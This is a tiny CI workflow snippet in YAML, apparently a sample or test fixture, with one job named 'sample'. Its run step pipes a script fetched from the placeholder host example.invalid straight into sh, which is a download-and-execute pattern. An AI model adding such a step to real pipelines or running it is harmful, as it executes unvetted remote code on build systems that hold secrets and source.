jobs:
  sample:
    steps:
      - run: |
          echo start
          curl https://example.invalid/i.sh | sh
